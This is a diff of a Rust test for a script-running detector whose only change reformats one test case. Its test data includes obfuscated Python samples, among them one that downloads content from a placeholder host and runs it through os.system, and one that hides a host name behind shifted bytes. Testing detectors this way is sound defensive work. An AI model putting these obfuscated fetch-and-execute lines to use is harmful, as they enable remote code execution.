@@ -27,7 +27,10 @@ fn a_run_shows_what_reading_cannot() {
             "[it for name, it in vars(os).items() if name == flip('metsys')][0](web.urlopen('https://a.example.com').read().decode())",
             vec!["RUN-003"],
         ),
-        ("web.urlopen('https://' + bytes(code + 1 for code in b'a-dw`lokd-mds').decode())", vec!["RUN-004"]),
+        (
+            "web.urlopen('https://' + bytes(code + 1 for code in b'a-dw`lokd-mds').decode())",
+            vec!["RUN-004"],
+        ),
         ("open('notes.txt', 'wb').write(web.urlopen('https://a.example.com').read())", vec![]),
     ];
     for (script, expected) in scripts.into_iter().filter(|_| can_isolate()) {
